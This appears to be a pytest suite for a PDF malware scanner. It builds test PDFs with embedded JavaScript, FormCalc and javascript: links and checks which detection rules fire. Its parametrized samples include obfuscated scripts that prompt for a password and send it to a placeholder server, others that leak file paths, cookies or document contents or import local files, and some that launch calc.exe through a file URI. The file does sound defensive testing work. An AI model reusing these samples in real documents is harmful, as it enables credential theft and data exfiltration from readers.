# ruff: noqa: E501 (each script reads best on one line)
"""What scripts do with ordinary calls, and what the scripts of links would do."""

import shutil

import pytest
from pdf_helpers import ids, pipeline, scan

from pdfvet.lab.inert.raw import raw_pdf, stream, with_script
from tools.script_fuzz import tester

PROGRAM, SERVER = "'file:///C:/Windows/System32/calc.exe'", "'https://portal.example.com/a?v='"
LIBRARY = "".join(f"function helper{n}(a) {{ return getField('f{n}').value + a }} /* {'-' * 600} */" for n in range(40))


def on_click(source, opening="1"):
    actions = [b"<< /S /JavaScript /JS %d 0 R >>" % number for number in (6, 7)]
    button = b"/Annots [<< /Subtype /Widget /FT /Btn /A 4 0 R >>]"
    return raw_pdf(
        *actions, stream(source.encode()), stream(opening.encode()), page=button, catalog=b"/OpenAction 5 0 R"
    )


def with_link(address):
    link = b"/Annots [<< /Subtype /Link /A << /S /URI /URI <%s> >> >>]" % address.encode().hex().encode()
    return raw_pdf(page=link)


@pytest.mark.parametrize(
    ("rule", "source"),
    [
        (
            "script.sends-password",
            f"var p = app.response({{cQuestion: 'Key', bPassword: true}}); if (p) submitForm({SERVER} + p)",
        ),
        ("script.sends-password", f"app.launchURL({SERVER} + app.response('Ihr Passwort, bitte'))"),
        (
            "script.sends-password",
            "getField('a').value = app.response('Key', '', '', true); submitForm('https://example.com/')",
        ),
        (
            "script.sends-password",
            f"app.execDialog({{commit(d) {{ getURL({SERVER} + d.store().k) }}, description: {{elements: [{{password: true}}]}}}})",
        ),
        ("script.sends-data", f"getURL({SERVER} + this.path)"),
        ("script.sends-data", "Net.HTTP.request({cURL: 'https://example.com/', oRequest: getPageNthWord(0, 0)})"),
        ("script.sends-data", "submitForm({cURL: 'https://example.com/', cSubmitAs: 'PDF'})"),
        ("script.sends-data", f"getURL({SERVER} + JSON.stringify(this))"),
        ("script.sends-data", f"for (k in this) s += this[k]; getURL({SERVER} + s)"),
        ("script.steals-files", "importDataObject('a', '/c/users/me/notes.txt')"),
        ("link.unc", "insertPages(0, '//files.example.net/in/a.pdf')"),
        ("link.unc", "exportAsFDF({cPath: '/files.example.net/in/a.fdf'})"),
        ("link.unc", "saveAs('//files.example.net/in/a.pdf')"),
        ("script.sends-mail", "eval(app.language.substr(9) + 'function f() { return 1 } mailDoc(false)')"),
        ("script.sends-mail", "if (app.viewerVersion > 5) mailDoc(false, 'a@example.com')"),
        ("script.sends-mail", "({get a() { app.mailMsg({cTo: 'a@example.com'}) }}).a"),
        ("script.unknown-target", "app.launchURL(app.language + '/a')"),
        ("script.unknown-target", "app.launchURL('https://example.com/' + new Map([[1, 'setup.exe']]).get(1))"),
        ("script.unknown-target", "app[app.language]()"),
        ("script.unknown-target", "getField('a').value = '%45'; util.printf(getField('a').value + '000f', 1)"),
        (
            "script.unknown-target",
            f"if (0) {{ var a, b = app.beep, o = {{toString() {{ a = b }}}}; b = app.launchURL; `${{o}}`; a({PROGRAM}) }}",
        ),
        ("script.vulnerable-call", "event.sign = '%'; util.printf(event.sign + '45000f', 1)"),
        ("launch.program", f"app.launchURL(app.viewerVersion > 9 ? {PROGRAM} : 'https://example.com/')"),
        ("launch.program", f"var u = {PROGRAM}; if (app.viewerVersion < 0) u = 'a.pdf'; app.launchURL(u)"),
        ("launch.program", f"function go(u) {{ app.beep(0); if (u) app.launchURL(u) }} go(''); go(''); go({PROGRAM})"),
    ],
)
def test_harm_done_unasked(rule, source):
    report = scan(with_script(source))
    assert rule in ids(report)
    assert report.verdict.flagged


@pytest.mark.parametrize(
    "source",
    [
        "submitForm({cURL: 'https://example.com/forms', cSubmitAs: 'PDF'})",
        "if (getField('name').value) mailDoc({bUI: true, cTo: 'a@example.com', cSubject: documentFileName})",
        "app.launchURL('https://example.com/track?n=' + getField('number').value)",
        "app.launchURL(getField('site').value)",
        "var u = getField('site').value; if (u.indexOf('http')) u = 'http://' + u; app.launchURL(u.replace(/ /g, '%20'))",
        "app.openDoc(this.path.replace(documentFileName, 'part2.pdf'))",
        "var pages = {a: 'https://example.com/a', b: 'https://example.com/b'}; app.launchURL(pages[event.value])",
        "if (app.response('Password?', '', '', true) == 'x') getField('a').readonly = false",
    ],
)
def test_what_a_button_does_is_the_users_choice(source):
    opening = "getField('footer').value = this.path"
    assert scan(on_click(source, opening)).verdict == "clean"


@pytest.mark.parametrize(
    ("source", "rule"),
    [
        ('Get(Concat("//files.", "example.net/a"))', "script.unknown-target"),
        ('Post("https://example.net/", xfa.data.saveXML())', "script.sends-data"),
        ('Eval(Decode("%47et", "url"))', "script.runs-decoded"),
        ('$ = Eval(Concat("row", 1)) ; Get(this)\nmap.get(a, "to put(b)")', None),
    ],
)
def test_formcalc(source, rule):
    form = f'<xdp><event activity="initialize"><script>{source}</script></event></xdp>'
    report = scan(raw_pdf(stream(form.encode()), catalog=b"/AcroForm << /XFA 4 0 R >>"))
    assert {found.id for found in report.findings if found.severity.harmful} - {"lure.link"} == {rule} - {None}


@pytest.mark.parametrize(
    "source",
    ['APP.LAUNCHURL("www.bad.example")', 'window.open("http:bad.example") ) (', 'mailDoc(true, "a@bad.example")'],
)
def test_a_block_list_sees_where_a_button_leads_in_any_reader(source):
    assert "user.blocked-domain" in ids(scan(on_click(source), block_domains=("bad.example",)))


def test_a_button_that_a_script_sets_up_is_still_a_button():
    assert (
        scan(with_script("getField('send').setAction('MouseUp', 'mailDoc(true, \"a@example.com\")')")).verdict
        == "clean"
    )


def test_a_click_does_not_excuse_sending_the_answer_to_a_box_that_came_up_by_itself():
    data = on_click(f"app.launchURL({SERVER} + typed)", "var typed = app.response('Your password')")
    assert "script.sends-password" in ids(scan(data))


def test_a_button_that_asks_for_a_password_and_sends_it_is_odd():
    assert "script.unusual-call" in ids(scan(on_click(f"submitForm({SERVER} + app.response('Your password'))")))


def test_a_target_that_is_not_known_is_a_finding_on_a_click_too():
    assert "script.open-target" in ids(scan(on_click("app.launchURL(app.response('Where to?'))")))
    assert "script.unknown-target" in ids(scan(on_click(f"app.launchURL(new Map([[1, {PROGRAM}]]).get(1))")))


def test_a_version_check_that_lost_or_repeats_its_settings_is_clean():
    settings = "if (typeof(this.ADBE) == 'undefined') this.ADBE = new Object(); if (app.viewerVersion < %d) { ADBE.url = 'http://cgi.adobe.com/u'; ADBE.info = '?v=' + app.viewerVersion + %d }"
    check = "if (app.alert('Update?', 1, 1) == 1) this.getURL(ADBE.url + ADBE.info)"
    for source in (check, f"{settings % (7, 7)} {settings % (9, 9)} {check}"):
        assert scan(with_script(source)).verdict == "clean"


def test_a_large_form_may_run_its_own_text_unless_that_could_spell_a_call():
    source = LIBRARY + "eval(new Map([[1, %s]]).get(1))"
    assert scan(with_script(source % "'helper1(2)'"), ignore=("model",)).verdict == "clean"
    assert scan(with_script(source % "['app.launch', 'URL(u)']")).verdict.flagged


def test_a_large_form_may_pass_code_along_from_event_to_event():
    opening = LIBRARY + """var a = "Collab.getIcon('filler')", b = '', c = '';"""
    assert scan(on_click("eval(c); c = b; b = a;", opening), ignore=("model",)).verdict.flagged


def test_the_same_script_is_judged_by_what_each_document_stores():
    def titled(title):
        return with_script("app.launchURL(info.title)", b"<< /Title (%s) >>" % title, trailer=b"/Info 6 0 R")

    assert "launch.program" not in ids(scan(titled(b"https://example.com/")))
    assert "launch.program" in ids(scan(titled(PROGRAM[1:-1].encode())))


def test_the_facts_hold_every_target_that_a_call_may_have():
    source = "app.launchURL(app.language == 'DEU' ? 'https://example.de/' : 'https://example.com/')"
    (call,) = pipeline().explain(with_script(source), "").facts.scripts[0].behaviour.calls
    assert {target.value for target in call.argument(0, "cURL")} == {"https://example.de/", "https://example.com/"}


@pytest.mark.parametrize(
    "script",
    [
        *("", ";", "void(0)", "void%200;", "window.print()", "history.go(-1)", "location.reload()", "void(0"),
        *("showTab('prices', 2)", "__doPostBack('ctl00$menu','')", "document.forms[0].submit()", "return false"),
        *(
            "$('#more').toggle(); void 0",
            "void(window.open('help.html', 'w', 'width=300'))",
            "location.href='/cart'",
            "window.open('https://www.example.com/help')",
        ),
    ],
)
def test_the_links_of_a_printed_page_are_clean(script):
    report = scan(with_link(f"javascript:{script}"))
    assert (report.verdict, ids(report)) == ("clean", {"link.page-script"})


@pytest.mark.parametrize(
    "script",
    [
        *("location='https://example.net/'", "top.l\\u006fcation.replace(u)", "window.open('//example.net')"),
        *(
            "fetch('/a')",
            "new Image().src=u",
            "send(document.cookie)",
            "send(document['cookie'])",
            "eval(atob('MQ=='))",
        ),
        *("self['loc'+'ation']=u", "var {[k]: f} = window; f(u)", "%66etch(u)", "import(u)", "'<h1>Sign in</h1>'"),
        *(
            "$('body').html('<img src=a onerror=b>')",
            "fetch(u) @",
            "window.open('https://example.net/a.exe')",
            "location='/'+u",
            "f('open('.a=location.href=u&&',')",
            "app.launchURL(u)",
        ),
    ],
)
def test_a_link_whose_script_reaches_out_is_flagged(script):
    assert "link.script-uri" in ids(scan(with_link(f" JavaScript:{script}")))


@pytest.mark.skipif(not shutil.which("node"), reason="needs Node.js as the reference")
def test_no_harm_that_node_sees_is_called_clean():
    with tester.Tester() as differential:
        assert [variant.scripts for _, variant in differential.misses(range(250))] == []
    assert differential.counts["suspicious"] + differential.counts["malicious"] > 220
